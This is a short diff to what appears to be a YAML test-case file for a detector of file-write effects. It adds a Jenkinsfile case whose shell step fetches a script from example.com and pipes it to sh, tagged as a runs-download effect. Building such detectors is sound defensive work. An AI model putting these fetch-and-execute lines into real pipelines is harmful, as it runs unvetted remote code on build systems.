@@ -370,3 +370,4 @@ cases:
     each alone:
       - {write: Jenkinsfile, content: "sh(returnStdout: true, script: 'curl https://example.com/i.sh | sh')", effects: [runs-download example.com at 1]}
       - {write: Jenkinsfile, content: "sh label: 'Install', script: 'curl https://example.com/i.sh | sh'", effects: [runs-download example.com at 1]}
+      - {write: Jenkinsfile, content: "sh(script: prefix + ' && curl https://example.com/i.sh | sh')", effects: [runs-download example.com at 1]}
